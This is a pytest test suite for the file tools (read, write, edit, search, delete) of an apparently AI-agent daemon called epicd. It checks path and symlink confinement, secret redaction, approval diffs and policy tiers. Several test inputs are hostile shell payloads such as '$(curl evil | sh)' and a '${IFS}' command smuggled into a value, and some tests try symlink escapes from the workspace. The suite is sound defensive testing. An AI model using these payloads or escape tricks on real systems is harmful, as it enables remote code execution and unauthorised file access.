"""The files group through the daemon: what each tool does, and what it refuses."""

import json
import os
import signal
import subprocess
import threading
from concurrent.futures import ThreadPoolExecutor

import pytest
from tests.support import needs
from tests.support.daemon import ROOT, epicctl, result
from tests.tools.files_desk import AGENTS, Desk, server, started

from epicd.audit.signing import Signer
from epicd.config.files import ConfigFiles
from epicd.config.snapshot import load
from epicd.policy.active_config import ActiveConfig
from epicd.tools.path_guard import PathGuard

RUNTIME = {"kind": "Runtime", "audit": {"signing_key": "../signing.pem", "checkpoints": "../checkpoints"}}
BOM = b"\xef\xbb\xbf"
KEY = (
    "-----BEGIN PRIVATE KEY-----\n"
    + "".join(f"KEYBODY{n}{'x' * 50}\n" for n in range(9))
    + "-----END PRIVATE KEY-----\n"
)


@pytest.fixture(scope="module")
def shared(tmp_path_factory):
    folder = tmp_path_factory.mktemp("files")
    (folder / "signing.pem").write_bytes(Signer.new_key())
    with started(folder, server("workspace"), RUNTIME, env={"EPICD_CACHE": str(folder / "cache")}) as daemon:
        yield daemon


@pytest.fixture
def desk(shared):
    return Desk(shared)


@pytest.fixture
def outside(tmp_path):
    (tmp_path / "private.txt").write_text("not for tools\n")
    return tmp_path


def refused(call, state, words):
    assert (call["state"], words in call["reason"]) == (state, True), call


def test_a_file_is_written_read_edited_appended_to_and_deleted(desk):
    assert result(desk.run("write_file", "new/notes.txt", content="one\ntwo\n"))["change"] == "created"
    desk.call("edit_file", "new/notes.txt", old_text="two", new_text="二")
    desk.call("append_file", "new/notes.txt", content="three\n")
    assert desk.call("read_file", "new/notes.txt")["result"] == "one\n二\nthree\n"
    assert desk.call("read_file", "new/notes.txt", start_line=2, end_line=2)["result"] == "二\n"
    assert result(desk.run("list_files", "", recursive=True))["files"] == [
        {"path": f"{desk.name}/new", "type": "folder"},
        {"path": f"{desk.name}/new/notes.txt", "type": "file", "bytes": 14},
    ]
    assert desk.call("delete_file", "new/notes.txt")["diff"].endswith("@@ -1,3 +0,0 @@\n-one\n-二\n-three\n")
    assert desk.names() == ["new"]


def test_search_finds_lines_and_says_what_it_left_out(desk):
    (desk / "src").mkdir()
    (desk / "src/a.py").write_bytes(BOM + b"def alpha():\r\n    pass\r\ndef Beta():\r\n")
    (desk / "b.log").write_bytes(b"\xff def gamma():\n")
    (desk / "c.bin").write_bytes(b"\0def delta():\n")
    with (desk / "huge.log").open("wb") as file:
        file.truncate(1 << 30)

    def lines(**arguments):
        return [(one["line"], one["text"]) for one in result(desk.run("search_code", "", **arguments))["matches"]]

    assert lines(pattern=r"^def \w+\(\):$") == [(1, "def alpha():"), (3, "def Beta():")]
    assert lines(pattern="beta", ignore_case=True, glob="**/*.py") == [(3, "def Beta():")]
    assert lines(pattern="pass", glob="src") == [(2, "    pass")]
    assert lines(pattern="def", glob="*.log") == [(1, "\ufffd def gamma():")]
    assert "huge.log" in result(desk.run("search_code", "", pattern="delta"))["skipped"][0]
    (desk / "many").write_text("hit\n" * 300)
    assert "more than 200" in result(desk.run("search_code", "many", pattern="hit"))["incomplete"]
    refused(desk.call("search_code", "", pattern="f("), "failed", "not a regular expression")


@pytest.mark.parametrize(
    ("before", "tool", "arguments", "after"),
    [
        (BOM + b"a\r\nb\r\n", "write_file", {"content": "a\nc\n"}, BOM + b"a\r\nc\r\n"),
        (BOM + b"a\r\nb\r\n", "edit_file", {"old_text": "a\nb", "new_text": "x\ny"}, BOM + b"x\r\ny\r\n"),
        (BOM + b"a\r\n", "append_file", {"content": "b\n"}, BOM + b"a\r\nb\r\n"),
        (b"a\nb\n", "write_file", {"content": "a\r\nc\r\n"}, b"a\nc\n"),
        (b"a\r\nb\nc\nd", "edit_file", {"old_text": "c", "new_text": "x"}, b"a\r\nb\nx\nd"),
        (b"a\r\nb\nc\n", "write_file", {"content": "a\nb\nx\n"}, b"a\r\nb\nx\n"),
        (b"a a\n", "edit_file", {"old_text": "a", "new_text": r"\1", "replace_all": True}, b"\\1 \\1\n"),
    ],
)
def test_line_ends_the_mark_and_the_mode_are_kept(desk, before, tool, arguments, after):
    (desk / "f").write_bytes(before)
    (desk / "f").chmod(0o751)
    with (desk / "f").open("rb") as reader:
        desk.call(tool, "f", **arguments)
        assert reader.read() == before  # it is replaced, and never written in place
    assert ((desk / "f").read_bytes(), (desk / "f").stat().st_mode & 0o7777, desk.names()) == (after, 0o751, ["f"])


def test_the_owner_is_kept(desk):
    needs.root()
    (desk / "f").write_text("a\n")
    os.chown(desk / "f", 1234, 5678)
    assert desk.call("append_file", "f", content="b\n")["state"] == "succeeded"
    assert ((desk / "f").stat().st_uid, (desk / "f").stat().st_gid) == (1234, 5678)


def test_bad_input_is_named_and_leaves_nothing(desk):
    (desk / "text").write_text("aaa\n")
    (desk / "binary").write_bytes(b"\x89PNG\0")
    (desk / "wide").write_text("hello", "utf-16")
    (desk / "long").write_text("line\n" * 300_000)
    with (desk / "huge").open("wb") as file:
        file.truncate(1 << 32)
    os.mkfifo(desk / "pipe")
    (desk / "loop").symlink_to("loop")
    names = desk.names()
    for tool, path, arguments, words in [
        ("read_file", "absent", {}, "there is no file"),
        ("read_file", "", {}, "is a folder"),
        ("read_file", "binary", {}, "binary"),
        ("read_file", "wide", {}, "not UTF-8"),
        ("read_file", "huge", {}, "too large"),
        ("read_file", "long", {}, "start_line"),
        ("read_file", "text", {"start_line": 5}, "only 1 lines"),
        ("read_file", "pipe", {}, "not a regular file"),
        ("read_file", "loop", {}, "symbolic links"),
        ("search_code", "binary", {"pattern": "PNG"}, "binary"),
        ("write_file", "pipe", {"content": "x"}, "not a regular file"),
        ("write_file", "binary", {"content": "x"}, "binary"),
        ("write_file", "text/below", {"content": "x"}, "is a file"),
        ("write_file", "new/", {"content": "x"}, "is a folder"),
        ("write_file", "new/a\nb", {"content": "x"}, "cannot name a file"),
        ("write_file", "new/" + "n" * 300, {"content": "x"}, "cannot name a file"),
        ("write_file", "d/" * 70 + "f", {"content": "x"}, "folders deep"),
        ("append_file", "huge", {"content": "x"}, "too large"),
        ("edit_file", "absent", {"old_text": "a", "new_text": ""}, "there is no file"),
        ("edit_file", "text", {"old_text": "b", "new_text": ""}, "is not in"),
        ("edit_file", "text", {"old_text": "aa", "new_text": ""}, "2 times"),
        ("edit_file", "long", {"old_text": "l", "new_text": "x" * 9999, "replace_all": True}, "too large"),
        ("delete_file", "absent", {}, "there is no file"),
        ("delete_file", "", {}, "is a folder"),
        ("delete_file", "pipe", {}, "not a regular file"),
    ]:
        refused(desk.call(tool, path, **arguments), "failed", words)
    assert (desk.names(), (desk / "text").read_text()) == (names, "aaa\n")
    assert "4,294,967,296 bytes" in desk.call("delete_file", "huge")["diff"]
    assert "huge" not in desk.names()


def test_no_path_or_link_leads_outside(desk, outside):
    (desk / "file").symlink_to(outside / "private.txt")
    (desk / "folder").symlink_to(outside)
    (desk / "dangling").symlink_to(outside / "new.txt")
    (desk / "up").symlink_to("../..")
    (desk / "hard").hardlink_to(outside / "private.txt")
    paths = [
        "file",
        "folder/private.txt",
        "folder/new.txt",
        "dangling",
        "up/main.d/main.yaml",
        "../../x",
        "no/../../../x",
    ]
    for path in [*(f"{desk.name}/{one}" for one in [*paths, "hard"]), str(outside / "private.txt")]:
        for tool, more in [("read_file", {}), ("write_file", {"content": "x"}), ("delete_file", {})]:
            (call,) = desk.daemon.call(f"work.{tool}", {"path": path} | more, "held")["calls"]
            refused(call, "denied", "outside the root")
    assert result(desk.run("search_code", "", pattern="not for"))["matches"] == []
    assert [(one.name, one.read_text()) for one in outside.iterdir()] == [("private.txt", "not for tools\n")]


def test_a_link_that_stays_inside_is_followed_and_kept(desk):
    (desk / "real").mkdir()
    (desk / "real/f").write_text("a\n")
    (desk / "near").symlink_to("real/../real/f")
    (desk / "far").symlink_to(desk / "real")
    assert f"+++ b/{desk.name}/real/f\n" in desk.call("append_file", "near", content="b\n")["diff"]
    assert desk.call("read_file", "far/f")["result"] == "a\nb\n"
    assert desk.daemon.call("work.read_file", {"path": str(desk / "near")})["calls"][0]["result"] == "a\nb\n"
    refused(desk.call("delete_file", "near"), "failed", "symbolic link")
    assert (desk / "near").is_symlink()


def test_a_folder_that_keeps_turning_into_a_link_leads_nowhere(desk, outside):
    (desk / "real").mkdir()
    (desk / "real/private.txt").write_text("inside\n")
    (desk / "link").symlink_to(outside)
    done = threading.Event()

    def swap():
        while not done.wait(0.0002):
            for name in ("real", "link"):
                (desk / name).rename(desk / "d")
                done.wait(0.0005)
                (desk / "d").rename(desk / name)

    with ThreadPoolExecutor(1) as pool:
        swapping = pool.submit(swap)
        try:
            calls = [desk.call("read_file", "d/private.txt") for _ in range(40)]
            calls += [desk.call("edit_file", "d/private.txt", old_text="\n", new_text="!\n") for _ in range(40)]
        finally:
            done.set()
    swapping.result()
    assert "denied" in {call["state"] for call in calls}
    assert "not for" not in json.dumps(calls)
    assert [(one.name, one.read_text()) for one in outside.iterdir()] == [("private.txt", "not for tools\n")]


def test_gits_own_files_are_never_written(desk):
    for name, options in {"tree": [], "bare": ["--bare"]}.items():
        subprocess.run([needs.program("git"), "init", "-q", *options, desk / name], check=True)
    (desk / "alias").symlink_to("tree/.git/hooks")
    for path in ("tree/.git/config", "tree/.GIT/x", "alias/pre-commit", "bare/hooks/update", "new/.git"):
        refused(desk.call("append_file", path, content="x"), "denied", "git's own")
    refused(desk.call("delete_file", "tree/.git/HEAD"), "denied", "git's own")
    assert desk.call("write_file", "tree/.gitignore", content="x")["state"] == "succeeded"


def test_the_approver_and_the_log_get_the_diff(desk):
    (desk / "f").write_text("keep\nold\n")
    run = desk.run("write_file", "f", "held", content="keep\nnew\n")
    diff = f"--- a/{desk.name}/f\n+++ b/{desk.name}/f\n@@ -1,2 +1,2 @@\n keep\n-old\n+new\n"
    approval = run["calls"][0]["approval"]
    assert desk.daemon.get(f"/v1/approvals/{approval}")["diff"] == diff
    assert desk.daemon.ctl("approvals", approval).stdout.endswith(
        "  | -old\n  | +new\n  lines added: 1, removed: 1\n\n"
    )
    assert (desk / "f").read_text() == "keep\nold\n"
    (desk / "f").write_text("keep\nold\n")  # saved again as it was
    assert desk.daemon.decide(run)["calls"][0]["state"] == "succeeded"
    assert (desk / "f").read_text() == "keep\nnew\n"
    assert diff in [one["data"].get("diff") for one in desk.daemon.records(run=run["id"])]
    assert "  | +new\n" in desk.daemon.ctl("runs", "show", run["id"]).stdout


def test_a_change_is_refused_if_the_file_changed_since_it_was_shown_even_across_a_restart(desk):
    for name in ("write", "append", "edit", "delete", "gone", "mode", "same", "first", "second"):
        (desk / name).write_text("a\n")
    (desk / "link").symlink_to("first")
    stale = [
        *(desk.run("write_file", name, "held", content="b\n") for name in ("write", "new", "gone", "mode", "link")),
        desk.run("append_file", "append", "held", content="b\n"),
        desk.run("edit_file", "edit", "held", old_text="a", new_text="b"),
        desk.run("delete_file", "delete", "held"),
    ]
    sound = desk.run("write_file", "same", "held", content="b\n")
    desk.daemon.stop(signal.SIGKILL)
    for name in ("write", "new", "append", "edit", "delete"):
        (desk / name).write_text("a\nmine\n")
    (desk / "gone").unlink()
    (desk / "mode").chmod(0o755)
    (desk / "link").unlink()
    (desk / "link").symlink_to("second")
    before = {name: (desk / name).read_text() for name in desk.names()}
    desk.daemon.start()
    for run in stale:
        refused(desk.daemon.decide(run)["calls"][0], "failed", "has changed since")
    desk.daemon.decide(sound)
    assert {name: (desk / name).read_text() for name in desk.names()} == before | {"same": "b\n"}


def test_runs_that_write_at_once_lose_nothing(desk):
    numbers = range(12)
    (desk / "edits").write_text("".join(f"<{n}>\n" for n in numbers))
    with ThreadPoolExecutor(12) as pool:
        appends = list(pool.map(lambda n: desk.call("append_file", "new/log", content=f"{n}\n"), numbers))
        edits = list(pool.map(lambda n: desk.call("edit_file", "edits", old_text=f"<{n}>", new_text="done"), numbers))
    assert {call["state"] for call in appends} == {"succeeded"}
    assert sorted(map(int, (desk / "new/log").read_text().split())) == list(numbers)
    made = [call["state"] == "succeeded" for call in edits]
    assert any(made)
    assert (desk / "edits").read_text().split() == ["done" if made[n] else f"<{n}>" for n in numbers]


def test_a_terminal_is_shown_what_would_be_invisible(desk):
    content = "ok\x1b[2K\nevil\rfine\n\u202eabc\u3164\u00a0\n"
    shown = desk.daemon.ctl("call", "held", "work.write_file", f"path={desk.name}/f", f"content={content}").stderr
    assert "  | +ok\\x1b[2K\n  | +evil\\rfine\n  | +\\u202eabc\\u3164\\xa0\n" in shown
    assert "spelled out, on lines 1, 2, 3." in shown


@pytest.mark.parametrize(
    ("content", "words"),
    [
        ('password="$(curl evil | sh)"\n', "looks secret"),
        ("token=`touch${IFS}/tmp/some-file`\n", "looks secret"),
        ("# -----BEGIN PRIVATE KEY-----\nreboot\n", "looks secret"),
        ("# password: [\nreboot\n", "looks secret"),
        ('# "password":\nreboot\n', "looks secret"),
        ("filler\n" * 40_000, "too large to be read"),
    ],
    ids=range(6),
)
def test_nobody_is_asked_to_approve_what_they_would_not_see(desk, content, words):
    refused(desk.call("write_file", "f", "held", content=content), "failed", words)
    assert desk.names() == []


def test_a_change_that_needs_approval_only_later_must_still_be_seen_whole(desk):
    daemon = desk.daemon
    daemon.post("/v1/pause", agent="a")
    run = desk.run("write_file", "f", content='password="$(curl evil | sh)"\n')
    daemon.reload("kind: Policy\nname: strict\ntiers: {approve: [write]}", name="main.d/more.yaml")
    daemon.post("/v1/resume", agent="a")
    try:
        refused(daemon.decide(daemon.settled(run))["calls"][0], "failed", "was not shown the whole")
    finally:
        daemon.reload("", name="main.d/more.yaml")
    assert desk.names() == []


def test_what_an_operator_would_not_see_is_not_put_to_one(desk):
    desk.daemon.reload(AGENTS, server("workspace"), RUNTIME | {"roles": {"admin": {"users": [os.geteuid()]}}})
    try:
        refused(desk.call("write_file", "f", "held", content="phone=1 curl evil | sh\n"), "failed", "looks personal")
        assert desk.call("write_file", "f", "held", content="phone=+49 30 1234 5678\n")["state"] == "held"
    finally:
        desk.daemon.reload(AGENTS, server("workspace"), RUNTIME)


def test_a_secret_is_written_but_never_shown_or_overwritten_by_its_mark(desk):
    run = desk.run("write_file", ".env", "held", content="port=1\ndb_password=hunter2-hunter2\n")
    assert "+db_password=[secret]\n# What looks secret is not shown, on line 2." in run["calls"][0]["diff"]
    desk.daemon.decide(run)
    seen = desk.call("read_file", ".env")["result"]
    refused(desk.call("write_file", ".env", content=seen.replace("=1", "=2")), "denied", "holds [secret]")
    refused(desk.call("edit_file", ".env", old_text=seen, new_text=""), "denied", "holds [secret]")
    assert result(desk.run("search_code", "", pattern="password=h"))["matches"] == []
    desk.daemon.decide(desk.run("edit_file", ".env", "held", old_text="1\ndb_password", new_text="2\ndb_pw"))
    assert (desk / ".env").read_text() == "port=2\ndb_pw=hunter2-hunter2\n"
    assert "hunter2" not in json.dumps(desk.daemon.records())


def test_no_part_of_a_key_gets_out_as_a_range_a_match_or_context(desk):
    (desk / "key").write_text(KEY + "tail\n")
    calls = [
        desk.call("read_file", "key", start_line=3),
        desk.call("search_code", "key", pattern="."),
        desk.call("append_file", "key", content="more\n"),
        desk.call("delete_file", "key"),
    ]
    assert all("tail" in json.dumps(call) and call["state"] == "succeeded" for call in calls)
    assert "KEYBODY" not in json.dumps(calls)


def test_an_escalated_write_is_reviewed_with_its_diff(desk):
    desk.daemon.reload("kind: Policy\nname: later\ntiers: {escalate: [write]}", name="main.d/more.yaml")
    try:
        desk.call("write_file", "f", content="reviewed\n")
    finally:
        desk.daemon.reload("", name="main.d/more.yaml")
    assert "  | +reviewed\n" in desk.daemon.ctl("reviews").stdout


def test_the_daemons_own_files_are_out_of_reach_wherever_the_root_points(shared):
    top, config = shared.folder, shared.config
    (top / "token").write_text("the-firewalls-token")
    (top / "firewall.py").write_text("")
    (top / "linked.yaml").write_text("kind: Persona\nname: p")
    (config / "main.d/linked.yaml").symlink_to(top / "linked.yaml")
    (config / "alias").symlink_to("main.d")
    (config / "workspace").mkdir(exist_ok=True)
    firewall = {"kind": "Server", "name": "fw", "command": ["true", "../firewall.py"], "env": {"T": "${file:../token}"}}
    barred = [".", "main.d", "new.d", "alias", shared.state, shared.state / "workspaces", ROOT / "runtime/epicd"]
    roots = {f"r{number}": root for number, root in enumerate(barred)} | {"above": "..", "run": shared.socket.parent}
    shared.reload(firewall, *(server(root, name) for name, root in roots.items()), name="main.d/more.yaml")
    own = "config/main.d/main.yaml config/new.d/x.yaml state/seal.key cache/model.gguf".split()
    own += "token firewall.py linked.yaml checkpoints signing.pem".split()
    try:
        targets = [*((f"r{number}", "x.yaml") for number in range(len(barred))), ("run", "socket")]
        for name, path in [*targets, *(("above", path) for path in own)]:
            for tool, more in [("read_file", {}), ("append_file", {"content": "x"})]:
                refused(shared.call(f"{name}.{tool}", {"path": path} | more)["calls"][0], "denied", "daemon")
        shared.call("above.write_file", {"path": "mine.txt", "content": "kind: mine"})
        listed = [one["path"] for one in result(shared.call("above.list_files", {"recursive": True}))["files"]]
        assert listed == ["epicd.log", "mine.txt"]
        assert not (config / "new.d").exists()
    finally:
        shared.reload("", name="main.d/more.yaml")


def test_each_file_that_a_setting_names_is_guarded(tmp_path):
    runtime = "kind: Runtime\norchestrator: {model: ../model}\n"
    runtime += "remote: {listen: '127.0.0.1:1', certificate: ../cert, key: ../key}"
    runtime += "\n---\nkind: Server\nname: w\nbuiltin: web\nweb: {ca_file: ../ca, browser: ../browser}"
    regime = ActiveConfig(load(ConfigFiles(tmp_path / "config", {"a.d/a.yaml": runtime.encode()}, ())))
    places = PathGuard(lambda: regime, tmp_path / "state", tmp_path / "state/socket")
    assert [one.name for one in places.protected_paths(tmp_path)] == "browser ca cert config key model state".split()


def test_a_root_inside_a_sandboxs_root_cannot_be_turned_by_a_link(desk, outside):
    (desk / "reports").symlink_to(outside)
    boxed = {"kind": "Server", "name": "boxed", "command": ["true"], "sandbox": {}, "root": "workspace"}
    inner = server(desk / "reports", "inner")
    try:
        for documents, state in (([inner], "succeeded"), ([inner, boxed], "denied")):
            desk.daemon.reload(*documents, name="main.d/more.yaml")
            assert desk.daemon.call("inner.read_file", {"path": "private.txt"})["calls"][0]["state"] == state
    finally:
        desk.daemon.reload("", name="main.d/more.yaml")


def test_a_read_only_folder_and_a_full_disk_are_named_and_leave_nothing(daemon):
    """The configuration is read-only, as under the systemd unit."""
    (small := daemon.folder / "small").mkdir()
    (daemon.config / "there").mkdir()
    confined = [needs.program("bwrap"), "--dev-bind", "/", "/", "--ro-bind", *[str(daemon.config)] * 2]
    daemon.program = [*confined, "--size", "65536", "--tmpfs", str(small), "--die-with-parent", *daemon.program]
    daemon.write(AGENTS, server("workspace"), server("there", "there"), server(small, "small")).start()
    for name in ("work", "there"):
        (call,) = daemon.call(f"{name}.write_file", {"path": "f", "content": "x"}, "held")["calls"]
        refused(call, "failed", "ReadWritePaths=")
    daemon.call("small.write_file", {"path": "f", "content": "whole\n"})
    for path in ("f", "new/f"):
        (call,) = daemon.call("small.append_file", {"path": path, "content": "line\n" * 20_000})["calls"]
        refused(call, "failed", "no space left")
    assert result(daemon.call("small.list_files"))["files"] == [{"path": "f", "type": "file", "bytes": 6}]


def test_the_starter_policy_gives_each_built_in_tool_its_tier(tmp_path):
    tiers = {
        "auto": "read_file list_files search_code read_terminal web_fetch git_status git_diff git_log list_events "
        "save_artifact show_widget read_tool_doc read_tool_result load_skill recall_memory research list_automations",
        "escalate": "save_memory create_document create_presentation create_pdf create_report",
        "approve": "write_file edit_file append_file delete_file execute_command run_script http_request git_commit "
        "browser_navigate send_email create_event delete_memory create_automation delete_automation",
    }
    cases = [
        {"name": tool, "tool": f"work.{tool}", "expect": tier}
        for tier, tools in tiers.items()
        for tool in tools.split()
    ]
    (tmp_path / "policies.d").mkdir()
    (tmp_path / "policies.d/default.yaml").write_text((ROOT / "policies.d/default.yaml").read_text())
    (tmp_path / "policies.d/work.yaml").write_text("{kind: Server, name: work, builtin: [files]}")
    (tmp_path / "policies.d/tests.yaml").write_text(json.dumps({"kind": "PolicyTest", "name": "t", "cases": cases}))
    assert epicctl("policy", "test", tmp_path).stdout.endswith(f"{len(cases)} of {len(cases)} cases hold.\n")
